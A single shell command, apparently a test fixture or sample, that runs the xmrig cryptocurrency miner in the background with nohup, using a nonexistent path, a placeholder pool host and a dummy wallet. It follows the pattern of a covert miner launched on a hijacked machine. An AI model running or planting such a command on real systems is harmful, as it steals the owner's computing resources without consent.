nohup /nonexistent/xmrig -o stratum+tcp://pool.example:3333 -u NOWALLET &
